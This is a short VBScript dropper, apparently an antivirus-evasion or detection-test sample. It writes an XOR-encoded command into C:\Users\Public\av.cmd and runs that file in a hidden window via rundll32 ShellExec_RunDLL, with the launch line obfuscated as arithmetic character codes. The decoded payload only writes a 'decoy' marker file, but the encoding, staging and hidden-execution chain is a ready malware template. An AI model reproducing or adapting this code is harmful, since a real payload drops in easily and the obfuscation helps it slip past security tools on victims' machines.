Set sh = CreateObject("WScript.Shell")
Set f = CreateObject("Scripting.FileSystemObject").CreateTextFile("C:\Users\Public\av.cmd", True)
f.WriteLine Hx("5277717A7D327677717D6B2C32303753424256534653374E73647D7177664D7F73607977604D747B7E773C666A6630", 18)
f.Close
sh.Run Chr(982-868) & Chr(892-775) & Chr(110) & Chr(155-55) & Chr(441-333) & ChrW(&H6C) & Chr(336-285) & ChrW(&H32) & ChrW(&H2E) & Chr(298-197) & Chr(785-665) & ChrW(&H65) & ChrW(&H20) & Chr(241-126) & Chr(839-735) & ChrW(&H65) & Chr(178-70) & ChrW(&H6C) & Chr(685-634) & ChrW(&H32) & Chr(339-293) & Chr(100) & Chr(108) & ChrW(&H6C) & Chr(644-600) & ChrW(&H53) & Chr(357-253) & Chr(101) & Chr(156-48) & ChrW(&H6C) & ChrW(&H45) & Chr(319-199) & Chr(101) & Chr(836-737) & ChrW(&H5F) & Chr(82) & Chr(117) & Chr(859-749) & Chr(68) & ChrW(&H4C) & Chr(702-626) & Chr(864-832) & ChrW(&H43) & ChrW(&H3A) & Chr(92) & Chr(569-484) & Chr(115) & ChrW(&H65) & Chr(1010-896) & ChrW(&H73) & ChrW(&H5C) & ChrW(&H50) & ChrW(&H75) & Chr(856-758) & ChrW(&H6C) & Chr(105) & ChrW(&H63) & Chr(92) & Chr(304-207) & Chr(910-792) & ChrW(&H2E) & Chr(629-530) & ChrW(&H6D) & Chr(100), 0, False
Function Hx(h, k)
  Dim i, r
  For i = 1 To Len(h) Step 2
    r = r & Chr(CInt("&H" & Mid(h, i, 2)) Xor k)
  Next
  Hx = r
End Function
